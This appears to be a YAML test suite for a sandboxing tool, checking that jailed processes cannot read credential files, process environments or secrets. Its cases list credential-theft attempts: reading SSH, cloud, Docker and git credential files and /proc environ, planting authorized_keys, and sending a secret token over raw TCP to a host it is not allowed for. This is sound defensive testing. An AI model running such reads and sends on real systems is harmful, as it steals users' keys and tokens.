# Credentials in the home, the caller's variables, and the values of `secrets`.
version: 1

# The probe must have made its attempt. Whether that got anywhere is for the canaries to say.
defaults:
  control: unjailed
  expect: {exit_code: any, stderr: {contains: "probe: "}}

cases:
  - name: read an SSH key
    run: probe read ~/.ssh/id_ed25519
    expect: &hidden {violations: {op: read, rule: filesystem.hide}}
  - name: read a GnuPG key
    run: probe read ~/.gnupg/secring.gpg
    expect: *hidden
  - name: read AWS credentials
    run: probe read ~/.aws/credentials
    expect: *hidden
  - name: read Google Cloud credentials
    run: probe read ~/.config/gcloud/credentials.db
    expect: *hidden
  - name: read a Kubernetes configuration
    run: probe read ~/.kube/config
    expect: *hidden
  - name: read Docker's logins
    run: probe read ~/.docker/config.json
    expect: *hidden
  - name: read GitHub's token
    run: probe read ~/.config/gh/hosts.yml
    expect: *hidden
  - name: read git's stored passwords
    run: probe read ~/.git-credentials
    expect: *hidden
  - name: read .netrc
    run: probe read ~/.netrc
    expect: *hidden
  - name: read the shell's history
    run: probe read ~/.bash_history
    expect: {violations: {op: read, target: "{{home}}/.bash_history"}}

  # A grant of the home leaves them hidden.
  - name: read a key in a readable home
    policy: &readable {filesystem: {read: ["~"]}}
    run: probe read {{canary.key}}
    expect: *hidden
  - name: list the keys in a readable home
    policy: *readable
    run: probe list ~/.ssh
    expect: *hidden
  - name: add an SSH login in a writable home
    policy: &writable {filesystem: {write: ["~"]}}
    run: probe write ~/.ssh/authorized_keys
    expect: &unchanged {violations: {op: write, rule: filesystem.hide}}
  - name: move the keys out of hiding in a writable home
    policy: *writable
    run: probe rename ~/.ssh ~/shown && probe read ~/shown/id_ed25519
    expect: *unchanged

  # The environment.
  - name: read the caller's variable
    run: probe canaries-in /proc/self/environ
  - name: read the variables of the processes above
    run: for file in /proc/1/environ /proc/$PPID/environ /proc/$$/environ; do probe canaries-in $file; done
  - name: read a neighbour's variables
    run: probe canaries-in /proc/{{canary.pid}}/environ

  # The tool holds a stand-in. With no jail there is none, so the control uses the value.
  - name: read a secret's value
    policy: &secret
      network: {allow: [echo.test, good.test], http: [{host: good.test}]}
      secrets: {TOKEN: {from_env: CANARY_SECRET, hosts: [echo.test]}}
    run: echo "${TOKEN-$CANARY_SECRET}" | probe read-fd 0
  - name: send a secret to another host
    policy: *secret
    run: |
      printf 'GET / HTTP/1.1\r\nHost: good.test\r\nAuthorization: %s\r\n\r\n' "${TOKEN-$CANARY_SECRET}" |
        probe tcp good.test 80
    expect: &misused {violations: {boundary: network, op: request}}
  - name: have a secret's own host echo it, without TLS
    policy: *secret
    run: |
      printf 'GET / HTTP/1.1\r\nHost: echo.test\r\nAuthorization: %s\r\n\r\n' "${TOKEN-$CANARY_SECRET}" |
        probe tcp echo.test 80
    expect: *misused
